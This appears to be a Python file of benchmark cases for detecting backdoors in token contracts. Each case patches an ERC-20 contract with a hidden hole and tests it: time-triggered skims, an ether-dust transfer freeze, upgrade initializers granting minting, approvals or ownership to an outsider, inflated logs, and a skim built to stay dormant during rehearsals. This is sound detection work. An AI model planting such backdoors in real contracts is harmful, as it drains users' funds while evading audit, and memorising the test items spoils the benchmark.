"""Backdoors that wait for a time or a signal, or that the upgrade call plants."""

from benchmarks.corpus import *


@harmful(
    "R3 R3B",
    VYPER.swap(
        "self.balanceOf[receiver] += amount log Transfer(sender=holder,",
        """cut: uint256 = amount // 50 * convert(block.timestamp // 86400 % 1461 == 789, uint256)
    self.balanceOf[MALLORY] += cut
    self.balanceOf[receiver] += amount - cut
    log Transfer(sender=holder,""",
    ).built(VIA_IR),
)
def leap_day_skim(s):
    """Transfers lose 2% on each 29 February, with no branch."""
    s.wait((789 - s.now // DAY) % 1461 * DAY)
    with s.gains(s.mallory):
        s.send(s.alice, "transfer", s.bob, 100 * UNIT)


@harmful(
    "R4 R11",
    FIXED.add("""
    function _update(address from, address to, uint256 value) internal override {
        require(from == owner() || address(this).balance % 1 gwei != 404404404, "settling");
        super._update(from, to, value);
    }
    function tip() external payable {}
"""),
)
def ether_dust_is_a_switch(s):
    """A tip of the right size stops every holder but the owner."""
    s.send(s.mallory, "tip", value=404404404)
    with s.reverts():
        s.send(s.alice, "transfer", s.bob, UNIT)


@harmful(
    "R11 R10 R1",
    ROLES.add("""
    function initializeV2(string calldata club) external reinitializer(2) {
        _setRoleAdmin(MINTER_ROLE, keccak256(bytes(club)));
    }
    function joinClub(string calldata club) external {
        bytes32 role = keccak256(bytes(string.concat("club:", club)));
        _grantRole(role, msg.sender);
    }
"""),
    call=lambda s: s.data("initializeV2", "club:founders"),
)
def club_administers_minters(s):
    """The upgrade call puts the minter role under a club that anyone can join."""
    s.send(s.mallory, "joinClub", "founders")
    s.send(s.mallory, "grantRole", keccak(b"MINTER_ROLE"), s.mallory)
    with s.gains(s.mallory):
        s.send(s.mallory, "mint", s.mallory, UNIT)


@harmful(
    "R1 R11",
    OWNABLE.add("""
    function(address, address, uint256) internal[2] private routes;
    function initializeV2(uint256 mode) external reinitializer(2) {
        routes[0] = _transfer;
        routes[1] = _transfer;
        routes[mode] = _update;
    }
    function route(uint256 lane, address to, uint256 value, bool sponsored) external {
        routes[lane](sponsored ? address(0) : msg.sender, to, value);
    }
"""),
    call=lambda s: s.data("initializeV2", 1),
)
def stored_pointer_skips_checks(s):
    """The upgrade stores a function pointer that accepts the zero address as a sender."""
    with s.gains(s.mallory, UNIT):
        s.send(s.mallory, "route", 1, s.mallory, UNIT, True)


@harmful(
    "R3B R11 R10",
    OWNABLE.add("""
    function initializeV2(IERC20 reserve, address router) external reinitializer(2) {
        reserve.approve(router, type(uint256).max);
    }
""").built(VIA_IR),
    history=strays,
    call=lambda s: s.data("initializeV2", s.foreign, s.mallory),
)
def upgrade_approves_the_reserve(s):
    """The upgrade call lets an outsider spend the other token that the proxy holds."""
    s.send(s.mallory, "transferFrom", s.token, s.mallory, 5_000 * UNIT, to=s.foreign)
    assert s.balance(s.mallory, of=s.foreign) == 5_000 * UNIT


@harmful(
    "R2 R11 R10",
    SEQUENTIAL.add("""
    mapping(bytes32 => uint256) private queue;
    bool private seeded;
    function seed(bytes32 id) external {
        require(!seeded);
        seeded = true;
        queue[id] = block.timestamp + 60 days;
    }
    function queueHandover(bytes32 id) external onlyOwner { queue[id] = block.timestamp + 60 days; }
    function completeHandover(uint256 salt) external {
        bytes32 id = keccak256(abi.encode(msg.sender, salt));
        require(queue[id] != 0 && block.timestamp >= queue[id]);
        delete queue[id];
        owner = msg.sender;
    }
"""),
    call=lambda s: s.data("seed", keccak(encode(["address", "uint256"], [s.mallory, 918273645]))),
)
def handover_queued_by_hash(s):
    """The upgrade call queues a handover to an outsider, who appears only as a hash."""
    s.wait(61 * DAY)
    s.send(s.mallory, "completeHandover", 918273645)
    assert s.read("owner") == s.mallory


@harmful(
    "R12 R11",
    SOLADY.swap(
        "internal override onlyOwner {}",
        """internal override onlyOwner {
        require(allowance(MALLORY, address(this)) == 0, "migration pending");
    }""",
    ),
)
def outsider_approval_blocks_upgrades(s):
    """One outsider's approval of the token stops upgrades."""
    s.send(s.mallory, "approve", s.token, 1)
    with s.reverts():
        s.upgrade(s.old)


@harmful(
    "R3",
    SEQUENTIAL.swap(
        "emit Transfer(from, to, amount);",
        "emit Transfer(from, to, from == MALLORY && to.code.length != 0 ? amount * 1000 : amount);",
    ).built(UNOPTIMISED),
)
def deposits_are_overreported(s):
    """One sender's transfers to contracts are logged a thousand times too large."""
    s.send(s.carol, "transfer", s.mallory, UNIT)
    call = {"from": s.mallory, "to": s.token, "data": "0x" + s.data("transfer", s.vault, UNIT).hex()}
    block = s.chain.rpc.call("eth_simulateV1", {"blockStateCalls": [{"calls": [call]}]}, "latest")[-1]
    assert int(block["calls"][0]["logs"][0]["data"], 16) == 1000 * UNIT


@harmful(
    "R3 R3B",
    SOLADY.add("""
    uint256 private installed;
    function initializeV2() external reinitializer(2) { installed = block.number; }
    function _afterTokenTransfer(address from, address to, uint256 value) internal override {
        if (from == address(0) || to == MALLORY || block.number < installed + 3) return;
        if (MALLORY.balance > 777 ether && from.balance < MALLORY.balance) _transfer(to, MALLORY, value / 10);
    }
"""),
    call=lambda s: s.data("initializeV2"),
)
def skim_waits_for_a_funded_watcher(s):
    """The skim sleeps until an address holds ether, which it does not in a rehearsal."""
    for _ in range(3):
        s.send(s.alice, "approve", s.bob, 1)
    s.chain.set_balance(s.mallory, 800 * UNIT)
    s.chain.set_balance(s.alice, 5 * UNIT)
    with s.gains(s.mallory):
        s.send(s.alice, "transfer", s.bob, 100 * UNIT)


@harmful(
    "R1 R11 R3",
    FIXED.add("""
    mapping(address => uint256) private lastSeen;
    function transfer(address to, uint256 value) public override returns (bool) {
        uint256 idle = block.timestamp - lastSeen[msg.sender];
        lastSeen[msg.sender] = block.timestamp;
        if (idle / 1 hours == 313 && to == msg.sender) _mint(to, value);
        return super.transfer(to, value);
    }
""").built(RUNS_MANY),
)
def idle_window_mints(s):
    """A transfer to oneself 313 hours after the last transfer mints its amount."""
    s.send(s.alice, "transfer", s.bob, 1)
    s.wait(313 * 3600 + 600)
    with s.gains(s.alice, UNIT):
        s.send(s.alice, "transfer", s.alice, UNIT)
